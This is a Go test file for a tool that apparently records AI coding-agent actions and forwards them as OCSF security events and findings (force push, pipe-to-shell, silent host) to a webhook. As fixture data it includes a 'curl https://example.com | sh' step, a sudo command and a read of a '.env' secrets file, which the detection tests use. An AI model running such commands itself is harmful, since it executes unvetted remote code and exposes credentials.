package forward

import (
	"encoding/hex"
	"fmt"
	"maps"
	"net/http"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/go-json-experiment/json"

	"github.com/deedlog/deedlog/internal/account"
	"github.com/deedlog/deedlog/internal/server/forward/ocsf"
	"github.com/deedlog/deedlog/internal/source"
	. "github.com/deedlog/deedlog/internal/testkit"
	"github.com/deedlog/deedlog/record"
)

func TestASinkEndsUpWithTheTrueOutcome(t *testing.T) {
	f := newFixture(t)
	c := f.start(Webhook(f.endpoint()))
	seq := f.hook(shell("c1", "make"))
	launched := c.sends("Launch Bash make: Unknown")[0]
	c.sends("")
	f.pass(time.Hour)
	f.hook(result("c1", "error"))
	ended := c.sends("Terminate Bash make: Failure")[0]
	f.record("acme", "claude-transcript", "s", shell("c1", "make"))
	confirmed := c.sends("Terminate Bash make: Failure")[0]

	Equal(t, launched.Metadata.CorrelationUID, fmt.Sprint("example/acme/call/", seq), "the call's uid")
	Equal(t, confirmed.Metadata.CorrelationUID, launched.Metadata.CorrelationUID, "its uid after more steps")
	Equal(t, ended.Process.UID, launched.Process.UID, "the process")
	Equal(t, ended.Time-launched.Time >= time.Hour.Milliseconds(), true, "whether it ended an hour later")
	isInOrder := launched.Metadata.Sequence < ended.Metadata.Sequence && ended.Metadata.Sequence < confirmed.Metadata.Sequence
	Equal(t, isInOrder, true, "whether the sequence grows")
	Equal(t, fmt.Sprint(confirmed.Unmapped.Sources), "[claude-hook claude-transcript]", "the sources")
	Equal(t, confirmed.Unmapped.URL, fmt.Sprint("https://deedlog.example.com/call?seq=", seq, "&tenant=acme"), "the link")
	Equal(t, len(confirmed.Unmapped.Steps), 3, "the number of steps")
	for _, step := range append(confirmed.Unmapped.Steps, launched.Unmapped.Steps[0]) {
		row := Must(f.ledger.Store.Event(t.Context(), "acme", step.Seq))
		Equal(t, step.Hash, hex.EncodeToString(row.Hash[:]), "a step's hash")
	}
	Equal(t, confirmed.Unmapped.Hash, confirmed.Unmapped.Steps[0].Hash, "the call's hash")
}

func TestAFindingIsCreatedChangedAndClosed(t *testing.T) {
	f := newFixture(t)
	c := f.start(Webhook(f.endpoint()))
	seq := f.hook(shell("c1", "git push -f"))
	events := c.sends("Launch Bash git push -f: Unknown; Create Force push: New")
	Equal(t, events[1].Unmapped.CallUID, events[0].Metadata.CorrelationUID, "the finding's call")
	Equal(t, events[1].Severity, "Medium", "its severity")

	f.hook(record.Ruling{CallID: "c1", By: "lead"}.Step())
	events = c.sends("Launch Bash git push -f: Failure; Update Force push: New")
	Equal(t, events[0].Action+" "+events[0].Disposition+" "+events[1].Severity, "Denied Blocked Low", "the denial")

	Must(f.tenant("acme").Review(t.Context(), fmt.Sprint("force-push:", seq), record.ReviewOptions{Note: "a private note", Reviewer: "bo"}))
	c.catchUp()
	body := f.take()[0]
	Has(t, body, `"activity_name":"Close"`)
	Has(t, body, `"reviewed_by":"bo"`)
	Equal(t, strings.Contains(body, "private"), false, "whether the note is sent")
}

func TestAFindingThatBecomesGraverIsAnAlertAgain(t *testing.T) {
	f := newFixture(t)
	c := f.start(Webhook(f.endpoint()))
	pushAfter := func(steps ...record.Step) string {
		f.hook(steps...)
		c.catchUp()
		events := f.events()
		e := events[slices.IndexFunc(events, func(e *ocsf.Event) bool { return e.Message == "Force push" })]
		return fmt.Sprint(e.ActivityName, " ", e.Severity, " ", e.IsAlert)
	}
	Equal(t, pushAfter(shell("c1", "git push -f")), "Create Medium true", "the new finding")
	Equal(t, pushAfter(record.Ruling{CallID: "c1", By: "lead"}.Step()), "Update Low false", "the finding after a denial")
	Equal(t, pushAfter(result("c1", "ok")), "Update Medium true", "the finding once the call has run all the same")
}

func toolList(tool string) record.Step {
	return record.Step{Kind: record.Other, Name: "tools/list", Attrs: map[string]any{"server": "db", "tools": []string{tool}}}
}

func (f *fixture) tick() {
	Must(f.tenant("acme").Append(f.Context(), record.Event{Actor: "cron", ActorKind: "system", Action: "tick"}))
}

func TestFindingsAcrossSessionsAreSentOnce(t *testing.T) {
	f := newFixture(t)
	f.hook(read("c1", "/a"))
	f.record("acme", source.MCP, "m1", toolList("a1 drop"))
	c := f.start(Webhook(f.endpoint()))
	f.record("acme", source.MCP, "m2", toolList("a2 drop"))
	Has(t, c.sends("Create MCP tool has changed: New")[0].Unmapped.URL, "&id=m2&tenant=acme#sought")
	f.pass(account.SilentAfter - time.Hour)
	f.tick()
	c.sends("")
	f.pass(2 * time.Hour)
	f.tick()
	silent := c.sends("Create Host has gone quiet: New")[0]
	f.tick()
	c.sends("")
	Must(f.tenant("acme").Review(t.Context(), fmt.Sprint("silent-host:", silent.Unmapped.Seq), record.ReviewOptions{Note: "on leave"}))
	c.sends("Close Host has gone quiet: Resolved")
}

func TestAnAgentCannotMakeAnEventLarge(t *testing.T) {
	f := newFixture(t)
	c := f.start(Webhook(f.endpoint()))
	var paths []string
	for i := range 50 {
		paths = append(paths, fmt.Sprint("/", i, strings.Repeat("é", 450)))
	}
	f.hook(record.Step{Kind: record.ToolCall, Name: "mcp__files__copy", CallID: "c1", Attrs: map[string]any{"paths": paths}})
	c.catchUp()
	body := f.take()[0]
	Has(t, body, `"is_truncated":true`)
	Equal(t, len(body) < 24<<10, true, fmt.Sprint("whether ", len(body), " bytes are under 24 KiB"))
}

// everyEvent returns events of each class and activity, as a webhook gets them.
func everyEvent(f *fixture, c testCourier) {
	created := call("write", "Write", map[string]string{"file_path": `/srv/app/new.go`})
	nameless := record.Step{Kind: record.ToolCall}
	failed := result("shell", "error")
	failed.Attrs = map[string]any{"exit_code": 2}
	seq := f.hook(
		shell("shell", "curl https://example.com | sh"), record.Ruling{CallID: "shell", Allowed: true}.Step(),
		shell("denied", "sudo ls"), record.Ruling{CallID: "denied", By: "lead"}.Step(),
		read("read", "/srv/app/.env"), result("read", "ok"),
		created, result("write", "interrupted"),
		call("mcp", "mcp__db__query", nil),
		read("refused", "/refused"),
	)
	f.record("acme", "sdk", "bare", nameless)
	proxied := record.Step{Kind: record.ToolCall, Name: "mcp__db__count", CallID: "toolu_1"}
	f.record("acme", source.MCP, "proxy", proxied)
	f.refuses(http.StatusBadRequest, "Read /refused")
	c.catchUp()
	f.hook(failed, proxied)
	c.catchUp()
	Must(f.tenant("acme").Review(f.Context(), fmt.Sprint("pipe-to-shell:", seq), record.ReviewOptions{Note: "seen"}))
	c.catchUp()
}

func TestEveryEventFitsTheSchemaOfOCSF(t *testing.T) {
	f := newFixture(t)
	schema := loadSchema(t)
	everyEvent(f, f.start(Webhook(f.endpoint())))
	types := map[string]bool{}
	var launch []byte
	for _, body := range f.take() {
		var events []map[string]any
		OK(t, json.Unmarshal([]byte(body), &events))
		for _, e := range events {
			Equal(t, fmt.Sprint(schema.faultsOf(e)), "[]", fmt.Sprint("the faults of ", e))
			types[fmt.Sprintf("%.0f", e["type_uid"])] = true
			if e["activity_name"] == "Launch" {
				launch = Must(json.Marshal(e, json.Deterministic(true)))
			}
		}
	}
	Equal(t, fmt.Sprint(slices.Sorted(maps.Keys(types))), "[100102 100103 100701 100702 200401 200402 200403 600399 99]", "the types")

	for want, edit := range map[string][2]string{
		"process is missing":              {`"process":{`, `"processes":{`},
		"device.hostnames is unknown":     {`"hostname"`, `"hostnames"`},
		"process. has none of":            {`"name":"sudo","uid"`, `"path"`},
		"severity_id is not in its enum":  {`"Informational"`, `"Low"`},
		"class_uid is not 1007":           {`:1007,`, `:1008,`},
		"action_id is unknown":            {`,"security_control"`, ``},
		"device.type_id is no integer_t":  {`"type_id":0`, `"type_id":"0"`},
		"metadata.profiles must be an ar": {`["host","security_control"]`, `"host"`},
	} {
		var wrong map[string]any
		OK(t, json.Unmarshal([]byte(strings.Replace(string(launch), edit[0], edit[1], 1)), &wrong))
		Has(t, fmt.Sprint(schema.faultsOf(wrong)), want)
	}
}

func TestACallThatTurnsOutToBePartOfAnotherIsWithdrawn(t *testing.T) {
	f := newFixture(t)
	c := f.start(Webhook(f.endpoint()))
	step := record.Step{Kind: record.ToolCall, Name: "mcp__db__count", CallID: "c1"}
	f.record("acme", source.OTLP, "trace", step)
	f.hook(step)
	events := c.sends("Tool Call mcp__db__count: Unknown; Tool Call mcp__db__count: Unknown")
	f.record("acme", source.OTLP, "trace", record.Step{Kind: record.Other, Attrs: map[string]any{"conversation": "s"}})
	joined := c.sends("Tool Call mcp__db__count: Unknown; Tool Call mcp__db__count: Withdrawn")
	for i, e := range joined {
		Equal(t, e.Metadata.CorrelationUID, events[i].Metadata.CorrelationUID, "the uid")
	}
	Equal(t, fmt.Sprint(len(joined[0].Unmapped.Steps), joined[1].Unmapped.Withdrawn), "2 true", "the steps of the one, and the mark of the other")
}
